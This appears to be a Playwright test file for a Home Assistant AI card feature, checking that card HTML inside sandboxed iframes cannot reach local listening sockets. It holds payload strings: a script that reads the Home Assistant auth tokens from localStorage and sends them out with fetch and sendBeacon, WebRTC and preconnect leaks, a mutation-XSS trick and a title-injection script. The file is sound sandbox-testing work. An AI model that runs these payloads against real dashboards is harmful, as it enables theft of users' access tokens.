"""A card's HTML tries to get out, towards sockets that the test listens on."""

from contextlib import closing
from html import escape
import select
import socket

from playwright.sync_api import Error, expect
import pytest

from devtools.home_assistant import wait_for
from devtools.toolchain import chromium
from tests.support.cards import answering, reply

from .browser import both_releases, go

pytestmark = [pytest.mark.own_house, pytest.mark.with_claude]

QUIET_MS = 1500
SHOWN = "Still here"

FETCHES = """
<img src="{url}/img"><img srcset="{url}/srcset 1x"><input type="image" src="{url}/input">
<style>@import "{url}/import"; p {{ background: url({url}/css) }}
@font-face {{ font-family: f; src: url({url}/font) }} body {{ font-family: f }}</style>
<link rel="stylesheet" href="{url}/sheet"><script src="{url}/script"></script>
<svg><image href="{url}/svg" width="9" height="9"/><use href="{url}/use#a"/></svg>
<video src="{url}/video" poster="{url}/poster"></video><object data="{url}/object"></object>
<table background="{url}/table"><tr><td>a</td></tr></table>"""
SCRIPTS = """
<img src="data:," onerror="document.title = 'ran'">
<script>
document.title = "ran";
let loot = "";
for (const view of [window, parent, top]) try {{ loot += view.localStorage.hassTokens }} catch {{}}
fetch("{url}/fetch?" + loot);
navigator.sendBeacon("{url}/beacon", loot);
</script>"""
WEBRTC = """<script>
const peer = new RTCPeerConnection({{ iceServers: [{{ urls: "stun:127.0.0.1:{udp}" }}] }});
peer.createDataChannel("out");
peer.setLocalDescription();
</script>"""
HINTS = """
<link rel="preconnect" href="{url}"><link rel="prefetch" href="{url}/prefetch">
<iframe src="{url}/frame"></iframe>
<svg></p><style><a id="</style><link rel=preconnect href={url}>"></style></svg>"""
LEAVES = '<meta http-equiv="refresh" content="0; url={url}/refresh">'
POLICY = """<meta http-equiv="Content-Security-Policy"
content="default-src 'none'; script-src 'unsafe-inline'">"""
LURES = """
<a href="{url}/link" ping="{url}/ping">Link</a>
<form action="{url}/form"><button>Button</button></form>"""


class Outside:
    """A TCP and a UDP socket that answer nothing. A connection counts, even with no request."""

    def __init__(self):
        self.tcp = socket.create_server(("127.0.0.1", 0))
        self.udp = socket.socket(type=socket.SOCK_DGRAM)
        self.udp.bind(("127.0.0.1", 0))

    def close(self):
        self.tcp.close()
        self.udp.close()

    def aim(self, *parts):
        url, udp = f"http://127.0.0.1:{self.tcp.getsockname()[1]}", self.udp.getsockname()[1]
        return "".join((*parts, f"<p>{SHOWN}</p>")).format(url=url, udp=udp)

    @property
    def reached(self):
        return bool(select.select([self.tcp, self.udp], [], [], 0)[0])


@pytest.fixture(scope="module")
def browser(launch):
    """Take the full browser: the light one ignores `preconnect`, so it would show no leak."""
    with closing(launch(chromium())) as browser:
        yield browser


@pytest.fixture
def outside():
    with closing(Outside()) as outside:
        yield outside


@pytest.fixture
def errors():
    """Let the browser complain of all that it has refused."""
    return []


def make_card(house, api, html):
    api.script = answering(reply(html, title="</title><script>document.title='ran'</script>"))
    made = house.ws("brain/cards/ask", sentence="A table", route="card")["id"]
    wait_for(lambda: any(one["id"] == made for one in house.ws("brain/cards/list")["cards"]))
    return made


def inside(frame):
    """Return the frame, within brAIn's outer one, in which a card's HTML is."""
    return frame.locator("brain-frame iframe").first.content_frame.locator("iframe").content_frame


@pytest.mark.parametrize(
    "way",
    [FETCHES, SCRIPTS, POLICY + WEBRTC, POLICY + HINTS, POLICY + LEAVES],
    ids=["fetches", "scripts", "webrtc", "hints", "leaves"],
)
def test_each_way_out_works_in_a_plain_sandbox_and_some_despite_a_policy(page, outside, way):
    page.goto("/manifest.json")
    page.evaluate(
        """srcdoc => document.body.append(
            Object.assign(document.createElement("iframe"), { sandbox: "allow-scripts", srcdoc })
        )""",
        outside.aim(way),
    )

    assert wait_for(lambda: outside.reached)


@both_releases
def test_none_works_in_the_panel_on_a_dashboard_or_under_local(house, page, api, outside):
    made = make_card(house, api, outside.aim(LURES, FETCHES, SCRIPTS, WEBRTC, HINTS, LEAVES))
    pages = house.ws("brain/cards/publish", card_id=made)
    cards = [{"type": "custom:brain-insight-card", "card": made}]
    cards += [{"type": "iframe", "url": pages["card"]}]
    house.ws(
        "lovelace/config/save", url_path="dashboard-house", config={"views": [{"cards": cards}]}
    )

    def check(scope):
        frame = inside(scope)
        expect(frame.get_by_text(SHOWN)).to_be_visible()
        # Out of sight, a frame of another origin is not drawn, and a click would wait for that.
        scope.locator("brain-frame").first.evaluate("one => one.scrollIntoView()")
        for lure in ("Link", "Button"):
            frame.get_by_text(lure).click()
        page.wait_for_timeout(QUIET_MS)
        assert not outside.reached
        assert "ran" not in [one.title() for one in page.frames]
        body = frame.locator("body")
        assert body.evaluate("() => origin") == "null"
        for view in ("window", "top"):
            with pytest.raises(Error, match="SecurityError"):
                body.evaluate(f"() => {view}.localStorage.hassTokens")
        assert house.token in page.evaluate("localStorage.hassTokens")

    go(page, "/brain/insights")
    check(page)
    go(page, "/dashboard-house")
    check(page.locator("brain-insight-card"))
    check(page.locator("hui-iframe-card iframe").content_frame)
    for address in pages.values():
        page.goto(address)
        check(page)


def test_the_frames_hold_even_what_was_not_cleaned(house, page, api, outside):
    make_card(house, api, "HERE")
    go(page, "/brain/insights")
    expect(inside(page).get_by_text("HERE")).to_be_visible()

    page.locator("brain-frame iframe").first.evaluate(
        "(frame, html) => frame.srcdoc = frame.srcdoc.replace('HERE', () => html)",
        escape(outside.aim(LURES, FETCHES, SCRIPTS, WEBRTC)),
    )

    expect(inside(page).get_by_text(SHOWN)).to_be_visible()
    page.wait_for_timeout(QUIET_MS)
    assert "ran" not in [one.title() for one in page.frames]
    assert not outside.reached
